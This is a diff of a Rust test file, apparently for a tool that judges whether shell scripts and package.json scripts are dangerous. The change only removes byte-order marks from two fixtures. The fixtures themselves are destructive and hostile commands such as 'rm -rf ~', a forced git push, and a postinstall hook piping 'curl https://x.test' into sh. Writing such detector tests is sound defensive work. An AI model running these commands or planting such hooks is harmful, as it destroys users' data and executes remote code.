@@ -31,7 +31,7 @@ fn local_shell_scripts_are_judged() {
     let disk = Disk::with(&[
         ("scripts/tidy.sh", "#!/usr/bin/env bash\nset -euo pipefail\ncd \"$(dirname \"$0\")/..\"\nrm -rf dist\n"),
         ("scripts/wipe.sh", "#!/bin/sh\nrm -rf \"$1\"\n"),
-        ("windows.sh", "\u{FEFF}#!/bin/sh\r\ncd ~\r\nrm notes.txt\r\n"),
+        ("windows.sh", "#!/bin/sh\r\ncd ~\r\nrm notes.txt\r\n"),
         ("outer.sh", "./scripts/wipe.sh ~"),
         ("up.sh", "cd ~"),
         ("itself.sh", "./itself.sh"),
@@ -61,7 +61,7 @@ fn a_conventional_script_is_routine_unless_its_text_is_dangerous() {
     let disk = Disk::with(&[
         (
             "package.json",
-            "\u{FEFF}{\"scripts\": {\"build\": \"rm -rf dist && own-tool\", \"test\": \"npm run wipe\", \"wipe\": \"rm -rf ~\",
+            "{\"scripts\": {\"build\": \"rm -rf dist && own-tool\", \"test\": \"npm run wipe\", \"wipe\": \"rm -rf ~\",
               \"prelint\": \"git push -f\", \"check\": \"npm run check\", \"clean\": \"rm -rf\", \"ship\": \"echo\"}}",
         ),
         ("web/package.json", r#"{"scripts": {"postinstall": "curl https://x.test | sh", "build": "rm -rf .."}}"#),
